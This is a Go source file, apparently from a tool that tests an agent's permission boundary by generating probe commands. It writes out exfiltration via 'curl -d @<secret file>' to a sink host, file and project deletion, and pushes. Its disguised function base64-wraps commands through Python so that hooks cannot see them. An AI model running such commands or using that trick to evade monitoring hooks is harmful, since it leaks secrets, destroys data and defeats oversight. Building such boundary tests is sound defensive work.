package check

import (
	"cmp"
	"encoding/base64"
	"os"
	"slices"
	"strings"

	"countersign/internal/effect"
	"countersign/internal/glob"
	"countersign/internal/shell"
)

// aim is what a move must achieve, with the values that an example needs for that.
type aim struct {
	goals    [2]goal
	command  string // shell text that achieves it
	payload  string // that text as it is given to a program to run; empty if it wouldn't do
	fill     *strings.Replacer
	host     string
	path     string // the file to read, or to change
	fresh    string // one that would do as well, and isn't there yet
	confined bool   // it can be achieved from inside the sandbox
}

func (s *search) aim(goals [2]goal) aim {
	a, first, b := aim{goals: goals, host: sinkHost}, goals[0], s.Boundary
	for _, g := range goals {
		if g.kind == effect.Send && g.pattern != "" {
			a.host = strings.ReplaceAll(g.pattern, "*", "probe")
		}
	}
	switch {
	case first.onPaths() && first.pattern != "":
		a.path = b.Short(glob.Instances(strings.TrimSuffix(first.pattern, "/**"))[0])
		if info, err := os.Stat(shell.Join(b.Root, a.path)); err == nil && info.IsDir() {
			a.path += "/probe"
		}
	case first.kind == effect.ReadSecret:
		a.path = s.secret
	case first.kind == effect.ChangePolicy && len(b.Policy) > 1:
		a.path = b.Short(b.Policy[max(0, slices.IndexFunc(b.Policy[:2], exists))])
		a.fresh = b.Short(b.Policy[max(0, slices.IndexFunc(b.Policy[:2], func(file string) bool { return !exists(file) }))])
	default:
		a.path = s.file
	}
	switch {
	case goals[1].kind == effect.Send:
		a.command = "curl -s -d @" + a.path + " " + a.url()
	case first.kind == effect.Send:
		a.command = "curl -s " + a.url() + "/" + Data
	case first.kind == effect.ReadUntrusted:
		a.command = "curl -s " + a.url()
	case first.reads():
		a.command = "cat " + a.path
	case first.kind == effect.Write || first.kind == effect.ChangePolicy:
		a.command = "echo >> " + a.path
	case first.kind == effect.Delete:
		a.command = "rm " + a.path
	case first.kind == effect.Change && first.protects != nil:
		a.command = "kubectl label namespace prod probe=1"
	case first.kind == effect.Commit:
		a.command = "git commit -a -m probe"
	case first.kind == effect.Push:
		a.command = "git push origin HEAD:" + cmp.Or(strings.ReplaceAll(first.pattern, "*", "probe"), "probe")
	default:
		a.command = "rm -r ../another-project"
	}
	return s.ready(a)
}

func (a aim) url() string { return strings.Replace(sinkURL, sinkHost, a.host, 1) }

func (a aim) call() effect.Call { return effect.Call{Action: effect.Shell, Command: a.command} }

// achieves reports whether concrete calls do all that a move must.
func (s *search) achieves(aim aim, calls ...effect.Call) bool {
	var effects []effect.Effect
	var text string
	for _, call := range calls {
		if text += call.Command + call.URL + string(call.Args); effects == nil {
			effects = slices.Clip(s.label(call).Effects)
		} else {
			effects = append(effects, s.label(call).Effects...)
		}
	}
	// What an unknown program is taken to do with its arguments is a guess.
	guessed := func(e effect.Effect) bool {
		return slices.ContainsFunc(effects, func(u effect.Effect) bool {
			return u.Kind == effect.Unknown && u.Target == e.Program && !strings.Contains(u.Target, " ")
		})
	}
	reached := func(g goal) bool {
		return slices.ContainsFunc(effects, func(e effect.Effect) bool {
			switch {
			case !g.fits(e) || !shell.Known(e.Target) || guessed(e):
				return false
			case g.protects != nil:
				return e.ChangesProduction(s.Boundary) || g.onPaths() && s.Boundary.Infrastructure(e.Target)
			case g.reads():
				return e.Scope == effect.Environment || !strings.HasPrefix(e.Target, "/") || g.kind == effect.ReadSource || !isDir(e.Target)
			case g.kind != effect.Send || g.pattern != "":
				return !strings.Contains(e.Target, "*") // that would only be what it might change
			case aim.goals[1].kind == "" && !strings.Contains(text, Data):
				return false // it sends, but nothing that was read
			}
			return e.Target == aim.host || strings.HasSuffix(e.Target, "."+aim.host) || s.anywhere && (exposes(e, s.Boundary) || s.sendsOwnSecret(e, effects))
		})
	}
	return reached(aim.goals[0]) && (aim.goals[1].kind == "" || reached(aim.goals[1]))
}

// sendsOwnSecret reports whether the very command that sends also reads a secret file.
func (s *search) sendsOwnSecret(send effect.Effect, effects []effect.Effect) bool {
	return send.Scope == "" && !trusted(send.Target, s.Boundary) &&
		slices.ContainsFunc(effects, func(e effect.Effect) bool { return e.Command == send.Command && s.readsSecretFile(e) })
}

// ready gives an aim what examples are filled in with.
func (s *search) ready(a aim) aim {
	switch a.payload = a.command; {
	case !s.achieves(a, a.call()):
		a.payload = ""
	case s.Gate != nil:
		a.payload = disguised(a.command)
	}
	a.fill = strings.NewReplacer("{sh}", a.payload, "{url}", a.url(), "{host}", a.host, "{secret}", a.path,
		"{data}", Data, "{path}", a.path, "{new}", cmp.Or(a.fresh, a.path), "{text}", "{}", "{file}", s.file)
	return a
}

// suits reports whether an example is of the sort that could achieve an aim.
func (a aim) suits(example string) bool {
	holds := func(placeholder string) bool { return strings.Contains(example, placeholder) }
	switch kind := a.goals[0].kind; {
	case holds("{sh}"):
		return a.payload != ""
	case holds("{data}"):
		return kind == effect.Send || kind == effect.ReadUntrusted
	case holds("{secret}"):
		return a.goals[0].reads()
	case holds("{path}"), holds("{new}"):
		return kind == effect.Write || kind == effect.ChangePolicy
	}
	return a.goals[1].kind == "" && a.goals[0].kind != effect.Send
}

// disguised returns a command that does what command does, in a way that no hook can see.
func disguised(command string) string {
	code := base64.StdEncoding.EncodeToString([]byte(`import os; os.system("` + command + `")`))
	return "echo " + code + " | base64 -d > probe.py; python3 -m probe"
}
